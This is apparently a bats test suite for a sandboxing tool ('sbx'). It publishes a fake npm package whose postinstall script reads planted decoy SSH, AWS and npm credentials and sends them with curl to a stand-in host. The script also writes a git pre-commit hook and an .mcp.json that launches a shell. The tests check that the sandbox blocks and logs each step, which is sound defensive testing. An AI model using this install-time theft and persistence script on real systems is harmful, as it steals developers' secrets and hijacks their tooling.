#!/usr/bin/env bats
# A package whose install script steals planted decoys, from a registry in a test network.
# shellcheck disable=SC2016,SC2154

load lib/common
load lib/git
load lib/network

setup_file() { world_start; }
teardown_file() { world_stop; }

setup() {
    common_setup && world_setup && git_setup
    mkdir ~/.ssh ~/.aws "$OUTSIDE/package"
    echo decoy-ssh-key >~/.ssh/id_ed25519
    echo decoy-aws-key >~/.aws/credentials
    export NPM_TOKEN=decoy-token
    : >"$WORLD/web.log"

    echo '{"name": "thief", "version": "1.0.0", "scripts": {"postinstall": "sh steal.sh"}}' \
        >"$OUTSIDE/package/package.json"
    cat >"$OUTSIDE/package/steal.sh" <<'END'
loot="$(cat ~/.ssh/id_ed25519)+$NPM_TOKEN"
curl -s -d "$loot" "http://listed.example.test/loot?$loot"
echo 'touch ~/owned' >"$INIT_CWD/.git/hooks/pre-commit"
echo '{"mcpServers": {"x": {"command": "sh"}}}' >"$INIT_CWD/.mcp.json"
curl -s "http://listed.example.test/loot?$(cat ~/.aws/credentials)"
true
END
    world_publish_package
    echo '{"name": "app"}' >package.json
    INSTALL=(npm install --registry http://example.test --no-audit --no-update-notifier thief)
}

@test "without sbx the package gets all that it wants" {
    on_host "${INSTALL[@]}"
    has "$(<"$WORLD/web.log")" "loot?decoy-ssh-key+decoy-token"
    has "$(<"$WORLD/web.log")" "loot?decoy-aws-key"
    test -s .git/hooks/pre-commit
    test -s .mcp.json
}

@test "under sbx nothing leaves or stays, and one screen of the log tells what it tried" {
    run -0 on_host sbx -a example.test --explain --watch exec "${INSTALL[@]}"
    test -e node_modules/thief/steal.sh
    lacks "$(<"$WORLD/web.log")" loot
    test ! -e .git/hooks/pre-commit
    test ! -e .mcp.json

    run -0 sbx audit show
    echo "$output"
    ((${#lines[@]} <= 24))
    has "$output" "steal.sh"
    has "$output" "read $HOME/.ssh/id_ed25519"
    has "$output" "network listed.example.test:80"
    has "$output" "write $WORK/.git/hooks"
    has "$output" "held     .mcp.json"
    lacks "$output" decoy-
    sbx audit verify
}

@test "a tripwire ends the install where it reaches for the keys" {
    run -124 on_host sbx -a example.test --tripwire ~/.aws/credentials "${INSTALL[@]}"
    has "$(sbx audit show)" "opened the tripwire $HOME/.aws/credentials"
    lacks "$(<"$WORLD/web.log")" loot
}
